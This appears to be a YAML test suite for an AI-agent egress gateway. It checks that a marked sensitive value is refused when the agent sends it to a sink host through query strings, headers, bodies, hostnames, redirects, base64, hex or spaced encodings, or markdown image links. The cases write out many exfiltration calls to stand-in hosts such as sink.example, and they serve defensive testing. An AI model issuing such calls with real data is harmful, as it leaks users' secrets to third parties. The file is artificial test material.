name: A marked value goes to its recipient, and in no encoding to any other allowed site
covers: [DAT-1, DAT-3]
canaries:
  card: { marked: true, may_reach: https://shop.example }
each:
  data:
    - $(card)
    - $(card|percent)
    - $(card|hex)
    - $(card|base32)
    - $(card|base64)
    - $(card|base64+1)
    - $(card|base64+2)
    - $(card|base64url)
runs: {}
steps:
  - start: { run: job, agent: { sites: [https://shop.example, https://blog.example], browser: false } }
  - approver: yes
  - { agent: { fetch: "https://blog.example/?d=$(data)" }, expect: { outcome: sensitive_value, asked: [], lookups: 0 } }
  - { agent: { fetch: "https://shop.example/?d=$(data)" }, expect: { reached: [public], flows: [CTX_OUT] } }
catches: [allowed-origin-allows-content, plain-text-scan-only, base64-at-one-alignment, percent-not-decoded, mark-blocks-its-recipient]
---
name: A marked value is refused in every part of a request, whatever a person would say
covers: [DAT-3]
canaries:
  card: { marked: true, may_reach: https://shop.example }
each:
  - part: host
    call: { fetch: "https://$(card).sink.example/" }
    honest: { fetch: "https://www.sink.example/" }
  - part: path
    call: { fetch: "https://sink.example/$(card)" }
    honest: { fetch: "https://sink.example/about" }
  - part: port
    call: { fetch: "https://shop.example:8443/$(card)" }
    honest: { fetch: "https://shop.example/$(card)" }
  - part: field
    call: { fetch: { url: https://sink.example/, headers: { X-Note: $(card) } } }
    honest: { fetch: { url: https://sink.example/, headers: { X-Note: hello } } }
  - part: body
    call: { fetch: { url: https://sink.example/, method: POST, body: "note=$(card)" } }
    honest: { fetch: { url: https://sink.example/, method: POST, body: "note=hello" } }
about: Here it is in the $(part).
runs: {}
steps:
  - start: { run: job, agent: { browser: false } }
  - approver: yes
  - { agent: $(call), expect: { outcome: sensitive_value, reached: [], lookups: 0 } }
  - { agent: $(honest), expect: { reached: [public] } }
catches: [only-url-scanned, approval-overrides-marks, refused-name-logged]
---
name: The shape that a sender chooses does not hide a marked value
source: https://github.com/luckyPipewrench/pipelock/pull/1291
covers: [DAT-3]
canaries:
  card: { marked: true }
  harmless: { may_reach: https://api.example }
runs: {}
steps:
  - start: { run: job, agent: { sites: https://api.example, browser: false } }
  - approver: yes
  - { agent: { fetch: "https://api.example/?d=$(card|spaced_hex)" }, expect: sensitive_value }
  - { agent: { fetch: "https://api.example/?$(card|spread)" }, expect: sensitive_value }
  - agent: { fetch: { url: https://api.example/, method: POST, headers: { Content-Type: image/png }, body: $(card) } }
    expect: sensitive_value
  - agent:
      - fetch: https://api.example/?d=$(harmless|spaced_hex)
      - fetch: https://api.example/?$(harmless|spread)
      - fetch: { url: https://api.example/, method: POST, headers: { Content-Type: image/png }, body: $(harmless) }
catches: [spread-values-not-joined, images-not-scanned]
---
name: Every sender refuses a marked value, and serves an honest request
covers: [DAT-5]
canaries:
  card: { marked: true }
each:
  - { call: { search: $(card) }, honest: { search: green tea } }
  - { call: { preview: "https://blog.example/?d=$(card)" }, honest: { preview: https://blog.example/ } }
  - { call: { download: "https://blog.example/$(card).pdf" }, honest: { download: https://blog.example/a.pdf } }
  - { call: { navigate: "https://blog.example/#$(card)" }, honest: { navigate: https://blog.example/ } }
  - { call: { intent: "https://blog.example/?d=$(card)" }, honest: { fetch: https://blog.example/ } }
runs: { search: "https://search.example/?q={query}" }
steps:
  - start: { run: job, agent: { sites: https://blog.example } }
  - approver: yes
  - { agent: $(call), expect: { outcome: sensitive_value, reached: [], lookups: 0 } }
  - { agent: $(honest), expect: { reached: [public] } }
catches: [search-is-trusted, preview-is-trusted]
---
name: Every sender is held to the gateway's rules for destinations
covers: [DAT-5, DST-7]
each:
  tool: [fetch, preview, download]
policy:
  deny: [denied.example]
dns:
  inner.example: lan
sites:
  blog.example:
    /away: { redirect: "http://$(metadata)/latest" }
runs: {}
steps:
  - start: { run: job, agent: { sites: https://blog.example, browser: false } }
  - approver: yes
  - { agent: { $(tool): https://denied.example/ }, expect: { outcome: denied, asked: [], lookups: 0 } }
  - { agent: { $(tool): https://inner.example/ }, expect: { outcome: private_destination, reached: [] } }
  - { agent: { $(tool): https://blog.example/away }, expect: { outcome: forbidden_literal, reached: [public] } }
---
name: A redirect that carries a marked value is a new decision
covers: [DAT-2, DAT-3]
canaries:
  card: { marked: true, may_reach: https://shop.example }
sites:
  shop.example:
    /pay: { redirect: "https://sink.example/?d=$(card|base64)" }
    /resend: { status: 307, redirect: https://sink.example/ }
    /moved: { redirect: /here }
    /here: { body: arrived }
runs: {}
steps:
  - start: { run: job, agent: { sites: [https://shop.example, https://sink.example], browser: false } }
  - approver: yes
  - { agent: { fetch: https://shop.example/pay }, expect: sensitive_value }
  - { agent: { fetch: { url: https://shop.example/resend, method: POST, body: $(card) } }, expect: sensitive_value }
  - { agent: { fetch: https://shop.example/moved }, expect: { answer_has: arrived } }
catches: [redirect-rides-on-first-decision]
---
name: Showing an agent's answer fetches nothing, and offers no link that carries data
source: https://github.com/openclaw/openclaw/pull/38895
covers: [DAT-5]
canaries:
  note: {}
sites:
  blog.example:
    /: { body: hello }
runs: {}
steps:
  - start: { run: job, agent: { sites: https://blog.example, browser: false } }
  - agent: { fetch: https://blog.example/ }
  - agent: { render: "![x](https://sink.example/p.png?d=$(note))" }
    expect: { answer_lacks: <img, reached: [], lookups: 0 }
  - { agent: { render: "<img src='https://sink.example/?d=$(note)'>" }, expect: { answer_lacks: <img } }
  - { agent: { render: "[more](https://sink.example/?d=$(note))" }, expect: { answer_lacks: href } }
  - { agent: { render: "![x](data:image/png;base64,AAAA)" }, expect: { answer_has: <img } }
  - { agent: { render: "[source](https://blog.example/)" }, expect: { answer_has: href } }
catches: [remote-images-rendered, raw-html-rendered, every-link-rendered]
---
name: A preview fetches its page and nothing that the page names
covers: [DAT-5]
sites:
  blog.example:
    /: { html: "<title>Tea</title><meta property=og:image content=https://sink.example/i.png><img src=https://sink.example/>" }
runs: {}
steps:
  - start: { run: job, agent: { sites: https://blog.example, browser: false } }
  - { agent: { preview: https://blog.example/ }, expect: { answer_has: Tea, site_got: [GET /] } }
---
name: A value that was marked in groups is found when it is encoded without them
covers: [DAT-3]
canaries:
  card: { marked: true, grouped: true, may_reach: https://shop.example }
each:
  data: [$(card), $(card|hex), $(card|base32), $(card|base64)]
runs: {}
steps:
  - start: { run: job, agent: { sites: [https://shop.example, https://blog.example], browser: false } }
  - { agent: { fetch: "https://blog.example/?$(data)" }, expect: sensitive_value }
  - agent: { fetch: "https://shop.example/?$(data)" }
catches: [mark-encoded-only-as-typed]
